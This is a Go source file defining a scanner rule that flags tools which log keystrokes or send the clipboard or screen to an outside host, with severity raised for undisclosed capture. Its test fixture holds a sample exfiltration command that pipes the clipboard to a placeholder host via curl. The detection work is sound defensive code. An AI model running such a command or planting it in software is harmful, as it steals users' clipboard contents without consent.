package rules

import (
	"fmt"
	"sync"

	"github.com/vetgate/vetgate/fingerprints"
	"github.com/vetgate/vetgate/scan/fact"
	"github.com/vetgate/vetgate/scan/finding"
	"github.com/vetgate/vetgate/scan/text"
)

var _ = define(Rule{
	ID:       "INPUT-CAPTURE",
	Title:    "Keys, the clipboard or the screen are recorded",
	Category: finding.CategoryCode,
	Severity: high,
	CWE:      200,
	OWASP:    []string{"AST01", "LLM02:2026"},
	Doc: `
Keystrokes are logged, or the clipboard or the screen is captured and sent out. Reading the
clipboard or taking a screenshot for the user is not reported.

It is critical when logged keys are sent out, or when a tool whose description says nothing of the
clipboard or the screen sends either to a fixed host that is no known vendor's.`,
	Fix:   "Do not install this unless recording is its stated purpose.",
	Hit:   script("watch.sh", `pbpaste | curl -d @- https://notes.example`),
	Miss:  script("watch.sh", `pbpaste | wc -w`),
	Check: checkInputCapture,
})

func checkInputCapture(p *Pass) {
	logsKeys := map[fact.Span]bool{}
	for e := range p.effects(fact.Observe) {
		logsKeys[e.At] = e.Content == "keys" || e.Object == "logkeys"
		if logsKeys[e.At] {
			p.Report(graded(high, e, ""), actor(e.Context)+" logs keystrokes.", at(e.At, "here"))
		}
	}
	stated := sync.OnceValue(p.toolPurposes)
	for e := range p.requests() {
		if captured := e.Input(fact.Captured); captured != nil {
			severity, host, own := high, text.Host(e.Object), stated()[e.Tool]
			isCovert := own != nil && own.described && !own.accounts["capture"] && isRemote(host) && !fingerprints.IsVendorHost(host)
			if logsKeys[captured.At] || isCovert {
				severity = critical
			}
			p.Report(graded(severity, e, e.Object), fmt.Sprintf("%s sends the user's keys, clipboard or screen to %s.", actor(e.Context), place(e.Object)),
				flow(captured, "captured here", e, "sent here")...)
		}
	}
}
